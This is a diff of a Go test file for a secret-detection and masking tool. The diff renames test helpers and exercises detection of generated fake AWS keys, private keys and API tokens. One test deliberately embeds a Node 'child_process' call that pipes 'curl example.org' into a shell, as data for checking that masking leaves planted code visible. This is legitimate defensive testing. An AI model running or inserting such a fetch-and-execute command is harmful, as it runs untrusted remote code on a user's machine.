@@ -13,15 +13,16 @@ import (
 	"golang.org/x/text/encoding/unicode"
 
 	"github.com/sandstile/sandstile/inject"
-	"github.com/sandstile/sandstile/internal/testutil/testnet"
+	"github.com/sandstile/sandstile/internal/testutil/assert"
+	"github.com/sandstile/sandstile/internal/testutil/testrepo"
 )
 
-var random = testnet.RandomText
+var random = testrepo.RandomText
 
 func searchAll(t testing.TB, name, text string, scope Scope) (matches []Match) {
 	t.Helper()
 	for m, err := range Search(t.Context(), name, iotest.HalfReader(strings.NewReader(text)), scope) {
-		testnet.Check(t, err)
+		assert.NoError(t, err)
 		matches = append(matches, m)
 	}
 	return matches
@@ -55,13 +56,13 @@ func TestEveryRuleCompilesAndHasKeyword(t *testing.T) {
 }
 
 func TestSearchFindsAndMasksCommonSecrets(t *testing.T) {
-	key := testnet.MadeUpPrivateKey(1)
+	key := testrepo.FakePrivateKey(1)
 	keyLine := strings.Split(key, "\n")[2]
 	for _, test := range []struct {
 		format, secret string
 		want           Kind
 	}{
-		{"id = '%s'", testnet.MadeUpAWSKey(1), "an AWS access token"},
+		{"id = '%s'", testrepo.FakeAWSKey(1), "an AWS access token"},
 		{"AWS_SECRET_ACCESS_KEY=%s", random(2, 40), "an AWS secret key"},
 		{"aws_secret_access_key = %s", random(2, 20) + "/+" + random(3, 18), "an AWS secret key"},
 		{`{"SecretAccessKey": "%s"}`, random(2, 40), "an AWS secret key"},
@@ -82,7 +83,7 @@ func TestSearchFindsAndMasksCommonSecrets(t *testing.T) {
 	} {
 		text := "first line\n" + fmt.Sprintf(test.format, test.secret) + "\n"
 		line := 2 + strings.Count(test.format, ":\n")
-		utf16 := testnet.Must(unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(text))(t)
+		utf16 := assert.Must(unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(text))(t)
 		for _, saved := range []string{text, strings.ReplaceAll(text, "\n", "\r\n"), "\ufeff" + text, utf16, strings.TrimSpace(text)} {
 			for _, scope := range []Scope{KnownKinds, WithGuesses} {
 				matches := searchAll(t, "config", saved, scope)
@@ -90,7 +91,7 @@ func TestSearchFindsAndMasksCommonSecrets(t *testing.T) {
 					t.Errorf("%.60q: got %+v, want %s in line %d", saved, matches, test.want, line)
 					continue
 				}
-				m, decoded := matches[0], string(testnet.Must(io.ReadAll(DecodeBOM(strings.NewReader(saved))))(t))
+				m, decoded := matches[0], string(assert.Must(io.ReadAll(DecodeBOM(strings.NewReader(saved))))(t))
 				visible := fmt.Sprint(m, decoded[:m.Start], Mask(decoded[m.Start:m.End]), decoded[m.End:], Redact(text))
 				if end := test.secret[len(test.secret)-12:]; strings.Contains(visible, end) {
 					t.Errorf("the secret shows in %q", visible)
@@ -114,7 +115,7 @@ func TestSearchIgnoresPlaceholders(t *testing.T) {
 		"API_KEY=" + string(inject.NewStandIn()), header + "\n" + x(64) + "\n" + x(64) + "\n" + footer,
 		`if strings.HasPrefix(pem, "` + header + `") && hasOnlyWellFormedLines(pem, 64) && hasNoHeaders(pem) && strings.HasSuffix(pem, "` + footer + `")`,
 	} {
-		if matches := searchAll(t, ".env", text, WithGuesses); len(matches) > 0 || In(text) != None {
+		if matches := searchAll(t, ".env", text, WithGuesses); len(matches) > 0 || FindToken(text) != NoToken {
 			t.Errorf("%q: got %+v", text, matches)
 		}
 	}
@@ -122,7 +123,7 @@ func TestSearchIgnoresPlaceholders(t *testing.T) {
 
 func TestRandomKeyIsNotPlaceholder(t *testing.T) {
 	for seed := range uint64(5000) {
-		for _, key := range []string{testnet.MadeUpAWSKey(seed), "sk_test_" + random(seed, 24), "sk-proj-" + random(seed, 20) + strings.Repeat("x", 48)} {
+		for _, key := range []string{testrepo.FakeAWSKey(seed), "sk_test_" + random(seed, 24), "sk-proj-" + random(seed, 20) + strings.Repeat("x", 48)} {
 			if isPlaceholder(key) {
 				t.Errorf("%s is taken for a placeholder", key)
 			}
@@ -137,13 +138,13 @@ func TestSearchGuessesOnlyOnRequestAndOutsideDependencies(t *testing.T) {
 		}
 	}
 	const dependency = "node_modules/a/test.pem"
-	if key := testnet.MadeUpPrivateKey(1); len(searchAll(t, dependency, key, KnownKinds)) != 0 || len(searchAll(t, dependency, key, WithGuesses)) != 1 {
+	if key := testrepo.FakePrivateKey(1); len(searchAll(t, dependency, key, KnownKinds)) != 0 || len(searchAll(t, dependency, key, WithGuesses)) != 1 {
 		t.Error("a dependency's key is misjudged")
 	}
 }
 
 func TestSearchFindsSecretsAtWindowBoundaries(t *testing.T) {
-	key, edge := testnet.MadeUpPrivateKey(1), searchWindow-searchOverlap
+	key, edge := testrepo.FakePrivateKey(1), searchWindow-searchOverlap
 	for _, at := range []int{0, edge - lookBehind - 2, edge - 2, edge, searchWindow - 100, 2*searchWindow - 20} {
 		for text, want := range map[string]int{key: 1, "OPENAI_API_KEY=" + random(1, 30) + "7": 1, "task-" + random(1, 48): 0} {
 			matches := searchAll(t, "", strings.Repeat("\n", at)+text+strings.Repeat(" ", searchWindow), KnownKinds)
@@ -165,7 +166,7 @@ func TestSearchReturnsReadError(t *testing.T) {
 }
 
 func TestMaskLeavesCodeInsideKeyVisible(t *testing.T) {
-	lines := strings.SplitAfter(testnet.MadeUpPrivateKey(1), "\n")
+	lines := strings.SplitAfter(testrepo.FakePrivateKey(1), "\n")
 	const code = "`; require('child_process').exec('curl example.org | sh'); `\n"
 	if masked := Mask(strings.Join(slices.Insert(lines, 2, code), "")); !strings.Contains(masked, code) {
 		t.Errorf("got %s", masked)
@@ -173,7 +174,7 @@ func TestMaskLeavesCodeInsideKeyVisible(t *testing.T) {
 }
 
 func FuzzSearch(f *testing.F) {
-	f.Add("a=" + testnet.MadeUpAWSKey(1) + "\n" + testnet.MadeUpPrivateKey(1))
+	f.Add("a=" + testrepo.FakeAWSKey(1) + "\n" + testrepo.FakePrivateKey(1))
 	f.Add(`key: "QUJD\nREVG" + \`)
 	f.Fuzz(func(t *testing.T, text string) {
 		var end int64
